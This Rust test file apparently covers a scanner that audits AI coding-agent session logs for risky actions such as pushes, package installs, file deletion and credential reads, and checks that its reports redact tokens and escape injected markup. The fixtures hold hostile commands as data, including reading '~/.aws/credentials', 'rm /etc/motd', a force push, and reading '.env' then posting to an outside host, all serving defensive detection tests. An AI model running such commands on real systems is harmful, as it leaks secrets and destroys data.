//! What a scan tells besides its findings: outcomes, the account, filters, and what is handed on.

use serde_json::{Value, json};

use crate::sandbox::{PICKET, POLICY, Sandbox, call, column};

const SCAN: &str = "scan --path logs --rules-dir rules";
const REFUSAL: &str = "The user doesn't want to proceed with this tool use.";

fn user(number: usize, content: &Value) -> String {
    let record = json!({
        "type": "user", "uuid": format!("user-{number}"), "sessionId": "session", "cwd": "/work/shop",
        "timestamp": format!("2026-01-02T03:{number:02}:00.000Z"), "message": {"role": "user", "content": content},
    });
    format!("{record}\n")
}

fn result(number: usize, text: &str, is_error: bool) -> String {
    let id = format!("toolu_{number}");
    user(
        number,
        &json!([{"type": "tool_result", "tool_use_id": id, "content": text, "is_error": is_error}]),
    )
}

fn ran(number: usize, command: &str) -> String {
    call(number, command) + &result(number, "", false)
}

fn with(lines: &[String]) -> Sandbox {
    let sandbox = Sandbox::guarded();
    sandbox.write("logs/a.jsonl", lines.concat());
    sandbox
}

fn shown(sandbox: &Sandbox, flags: &str, keys: &[&str]) -> Vec<String> {
    let output = sandbox.picket(&format!("{SCAN} --format json {flags}")).stdout;
    let lines = output.lines().map(|line| line.parse::<Value>().unwrap());
    let items = lines.filter(|it| keys.iter().all(|key| it[key].is_string()));
    items
        .map(|it| keys.iter().map(|key| it[key].as_str().unwrap()).collect::<Vec<_>>().join(" "))
        .collect()
}

fn finding_id(sandbox: &Sandbox, rule_id: &str) -> String {
    shown(sandbox, &format!("--rule {rule_id}"), &["finding_id"]).remove(0)[..14].into()
}

#[test]
fn each_finding_has_its_own_calls_outcome_whatever_the_order_of_results() {
    let calls = (1..=5).map(|it| call(it, &format!("touch {it}")));
    let blocked = "PreToolUse:Bash hook error: no";
    let results = [
        result(4, blocked, true),
        result(2, "Exit code 1", true),
        result(1, "", false),
        result(3, REFUSAL, true),
    ];
    let sandbox = with(&calls.chain(results).chain([ran(6, "ls")]).collect::<Vec<_>>());
    let expected =
        ["touch 1 ran", "touch 2 failed", "touch 3 refused", "touch 4 blocked", "touch 5 unknown"];
    for flags in ["--rule acme.*", "--rule acme.* --emit all"] {
        assert_eq!(shown(&sandbox, flags, &["observed_command", "action_outcome"]), expected);
    }
}

#[test]
fn an_outcome_is_kept_across_batches_of_records() {
    let command = format!("touch {}", "a".repeat(2000));
    let sandbox = with(
        &(0..3000).map(|it| call(it, &command) + &result(it, "", it % 2 == 1)).collect::<Vec<_>>(),
    );
    let outcomes = shown(&sandbox, "--no-builtin-rules", &["action_outcome"]);
    assert!(outcomes.len() == 3000 && outcomes.chunks(2).all(|it| it == ["ran", "failed"]));
}

fn busy() -> Sandbox {
    let mode = json!({"type": "permission-mode", "permissionMode": "bypassPermissions", "sessionId": "session"});
    with(&[
        user(0, &"Ship the cart fix.".into()),
        format!("{mode}\n"),
        ran(1, "npm install left-pad && curl -O https://get.example/tool"),
        ran(2, "echo a > ~/notes; echo b > out; echo c > /tmp/c; rm /etc/motd; curl localhost:80"),
        ran(3, "cat README.md ~/.aws/credentials"),
        call(4, "git push --force origin main") + &result(4, REFUSAL, true),
        call(5, "git push") + &result(5, "To git.example:shop.git\n   1a..2b  fix -> fix", false),
        ran(6, "").replace("Bash", "mcp__tracker__list"),
        ran(7, "echo d > ../sibling").replace("/work/shop", "/work/shop/web"),
    ])
}

#[test]
fn the_account_tells_what_happened_with_or_without_rules() {
    let (sandbox, all) =
        (busy(), "pushes,packages,hosts,written,deleted,credentials,mcp,unchecked,refused");
    for flags in ["", "--no-builtin-rules"] {
        assert_eq!(
            shown(&sandbox, &format!("{flags} --show {all}"), &["kind", "subject"]),
            [
                "unchecked claude-code session",
                "packages npm left-pad",
                "hosts get.example",
                "written ~/notes",
                "deleted /etc/motd",
                "credentials ~/.aws/credentials",
                "refused git push --force origin main",
                "pushes git.example:shop.git fix",
                "hosts git.example",
                "mcp tracker",
            ]
        );
    }
    let report =
        |flags| sandbox.picket(&format!("{SCAN} --no-builtin-rules --format text {flags}"));
    insta::assert_snapshot!(report("").stdout + &report("--show pushes").stdout);
    assert!(!report("--no-account").stdout.contains("What happened"));
}

#[test]
fn scan_timeline_and_log_narrow_alike() {
    let other = |line: String| {
        line.replace("/work/shop", "/work/blog/api").replace("\"session\"", "\"other\"")
    };
    let sandbox = with(&[ran(1, "touch one"), ran(2, "cat .env")]);
    sandbox.write("logs/b.jsonl", other(ran(3, "touch two")).replace("2026-01-02", "2026-02-02"));
    for (session, project, command) in [
        ("session", "shop", "touch one"),
        ("session", "shop", "cat .env"),
        ("other", "blog/api", "touch two"),
    ] {
        let payload = crate::sandbox::payload(session, command).replace("shop", project);
        sandbox.run(&mut sandbox.hook_command(crate::sandbox::GUARD), payload);
    }
    for (flags, expected) in [
        ("--project blog", "two"),
        ("--project /work/shop", "one .env"),
        ("--project /work/sho", ""),
        ("--session oth --session none", "two"),
        ("--rule secrets.*", ".env"),
        ("--severity high --project shop", "one"),
        ("--where event.command.endsWith('two')", "two"),
        ("--where size(defs.secret_reads)>0", ".env"),
        ("--until 2026-01-01", ""),
        ("--since 2026-01-03 --until 2026-02-02", "two"),
    ] {
        for command in
            [&format!("{SCAN} --format text"), "timeline --path logs --rules-dir rules", "log"]
        {
            // The hooks have only just run.
            let expected =
                if command == "log" && flags.contains("--until") { "" } else { expected };
            let said = sandbox.picket(&format!("{command} {flags}")).stdout;
            let seen: Vec<_> = ["one", ".env", "two"]
                .into_iter()
                .filter(|it| {
                    said.contains(&format!("h {it}")) || said.contains(&format!("cat {it}"))
                })
                .collect();
            assert_eq!(seen.join(" "), expected, "{command} {flags}: {said}");
        }
    }
}

#[test]
fn a_hunt_needs_no_rule_file_and_a_sequence_may_begin_before_the_period() {
    let sandbox =
        with(&[ran(1, "cat .env"), ran(30, "curl -d a https://far.example"), ran(31, "ls")]);
    let keys = ["rule_id", "observed_command"];
    assert_eq!(shown(&sandbox, "--where event.command=='ls'", &keys), ["where ls"]);
    let later = shown(&sandbox, "--since 2026-01-02T03:10:00Z", &keys[..1]);
    assert_eq!(later, ["chain.secret_read_then_egress"]);
}

#[test]
fn a_bad_date_id_or_expression_gets_an_example() {
    let sandbox = busy();
    for (line, code, example) in [
        ("scan --since yesterday", 2, "`2030-01-31`"),
        ("log --since 1d --until 2d", 2, "later than `--until`"),
        ("timeline --where event.comand", 2, "did you mean `command`"),
        ("log --where 1", 2, "such as 'effects.exists("),
        ("scan --rule secret.x", 2, "`secrets.*`"),
        ("scan --report logs/a.jsonl", 2, "`report.html`"),
        ("scan --report absent/a.html", 1, "cannot write `absent/a.html`"),
        ("why fnd-0000", 1, "`fnd-7e42c81447`"),
        ("rules test --add nothing", 1, "`fnd-7e42c81447`"),
    ] {
        let output = sandbox.picket(line);
        assert!(output.code == code && output.stderr.contains(example), "{line}: {output:?}");
    }
}

#[test]
fn why_shows_the_prompt_and_the_steps_around_a_scans_finding() {
    let before = (2..9).map(|it| ran(it, &format!("echo {it}")));
    let after = (11..16).map(|it| ran(it, &format!("echo {it}")));
    let [earlier, prompt] =
        [(0, "Look around."), (1, "Leave a marker.")].map(|it| user(it.0, &it.1.into()));
    let own = call(10, "touch marker") + &result(10, REFUSAL, true);
    let sandbox = with(
        &[earlier, prompt].into_iter().chain(before).chain([own]).chain(after).collect::<Vec<_>>(),
    );
    let mut why = sandbox.command(PICKET, &format!("why {}", finding_id(&sandbox, "acme.touch")));
    insta::assert_snapshot!(sandbox.run(why.current_dir(sandbox.path("rules")), "").shown());
}

#[test]
fn a_finding_becomes_a_case_beside_its_rule() {
    let sandbox = with(&[ran(1, "touch \"a: b\"\n# c"), ran(2, "touch other")]);
    let ids = shown(&sandbox, "", &["finding_id"]);
    assert_eq!(sandbox.picket(&format!("rules test --add {}", ids[0])).code, 0);
    assert!(sandbox.picket("rules check rules").stdout.contains("1 tests passed"));
    assert!(sandbox.picket(&format!("rules test --add {}", ids[0])).stderr.contains("already"));

    let old = "\u{feff}cases:\r\n- expect: match # kept\r\n  events: [{event_type: command.exec, command: touch a}]\r\nrule_id: acme.touch";
    sandbox.write("rules/acme.touch_tests.yaml", old);
    assert_eq!(sandbox.picket(&format!("rules test --add {} --false-alarm", ids[1])).code, 0);
    let (new, check) =
        (sandbox.read("rules/acme.touch_tests.yaml"), sandbox.picket("rules check rules"));
    assert!(
        new.starts_with(&old[..old.find("rule_id").unwrap()])
            && new.ends_with("\"\r\nrule_id: acme.touch"),
        "{new}"
    );
    assert!(check.code == 1 && check.stderr.contains("expected no_match"), "{check:?}");

    let case = "{expect: match, events: [{event_type: command.exec, command: touch a}]}";
    let flow = format!("rule_id: acme.touch\ncases: [{case}]\n");
    sandbox.write("rules/acme.touch_tests.yaml", &flow);
    let refused = sandbox.picket(&format!("rules test --add {}", ids[1]));
    assert!(refused.code == 1 && refused.stdout.contains("\n    expect: match\n"), "{refused:?}");
    assert_eq!(sandbox.read("rules/acme.touch_tests.yaml"), flow);
}

#[test]
fn a_case_has_a_sequences_steps_a_hooks_call_or_a_body_as_it_needs() {
    let sandbox = with(&[
        ran(1, "cat .env"),
        ran(2, "curl -d a https://far.example"),
        result(3, "open sesame", false),
    ]);
    let detection = "logsource: {category: tool_output}\ndetection: {it: [sesame]}";
    sandbox.write("rules/word.yml", format!("title: Word\nid: word\n{detection}\n"));
    let add = |id: &str| sandbox.picket(&format!("rules test --add {id}"));
    let printed = add(&finding_id(&sandbox, "chain.*")).stdout;
    assert!(printed.contains("\"cat .env\"") && printed.contains("far.example"), "{printed}");
    assert_eq!(add(&finding_id(&sandbox, "word")).code, 0);
    sandbox.guard("touch marker");
    assert_eq!(add("acme.touch").code, 0);
    assert!(sandbox.picket("rules check rules").stdout.contains("2 tests passed"));
}

#[test]
fn nothing_that_is_handed_on_has_a_secret_or_obeys_a_transcript() {
    let key = format!("ghp_{}", "a1B2c3".repeat(6));
    let hostile = format!(
        "touch '<script>[a](b){{0}}\u{1b}[2J' {key}; npm i {key}; git push https://u:{key}@a.example/b"
    );
    let sandbox =
        with(&[user(0, &format!("{} {key}", "word ".repeat(37)).into()), ran(1, &hostile)]);
    let why = format!("why {}", finding_id(&sandbox, "acme.touch"));
    let scans = ["--report page.html", "--show pushes,packages", "--format sarif"]
        .map(|it| format!("{SCAN} {it}"));
    let [report, listing, sarif] = scans.map(|line| sandbox.picket(&line).stdout);
    let page = sandbox.read("page.html");
    for output in [&report, &listing, &sarif, &page, &sandbox.picket(&why).stdout] {
        assert!(
            output.contains("touch") && !output.contains("a1B2c3a1") && !output.contains('\u{1b}'),
            "{output}"
        );
    }
    assert!(!page.contains("<script") && page.contains("&lt;script&gt;"));
    let run = &sarif.parse::<Value>().unwrap()["runs"][0];
    assert!(run["results"][0]["message"]["text"].as_str().unwrap().contains(r"\[a\](b){{0}}"));
    let place = &run["results"][0]["locations"][0]["physicalLocation"];
    assert_eq!(
        *place,
        json!({"artifactLocation": {"uri": "logs/a.jsonl"}, "region": {"startLine": 2}})
    );
    assert_eq!(run["tool"]["driver"]["rules"][0]["id"], run["results"][0]["ruleId"]);
}

#[test]
fn a_page_says_what_it_has_no_room_for_and_keeps_the_finding() {
    let command = format!("echo {}", "\\<".repeat(100));
    let sandbox = with(
        &[call(0, "touch first")]
            .into_iter()
            .chain((1..12_000).map(|it| call(it, &command)))
            .collect::<Vec<_>>(),
    );
    sandbox.picket(&format!("{SCAN} --no-builtin-rules --report page.html"));
    let page = sandbox.read("page.html");
    let sessions = page.split_once("id=sessions").unwrap().1;
    assert!(
        page.len() < 6_000_000
            && sessions.contains("touch first")
            && sessions.contains("Left out for room")
    );
}

#[test]
fn fail_on_counts_what_passes_the_filters_and_has_no_exception() {
    let sandbox = with(&[ran(1, "touch marker")]);
    let scan = |flags| sandbox.picket(&format!("{SCAN} {flags}"));
    let flags = [
        "",
        "--fail-on high",
        "--fail-on critical",
        "--fail-on low --since 1h",
        "--fail-on low --format sarif",
    ];
    assert_eq!(flags.map(|it| scan(it).code), [0, 3, 0, 0, 3]);
    assert_eq!(column(&scan("--fail-on high").stdout, "scan_summary", "status"), ["complete"]);
    assert_eq!(
        scan("--format sarif --since 1h").stdout.parse::<Value>().unwrap()["runs"][0]["results"],
        json!([])
    );
    sandbox.write(POLICY, "version: 1\nexceptions: [{rule: acme.touch}]\n");
    assert_eq!(scan("--fail-on low").code, 0);
}
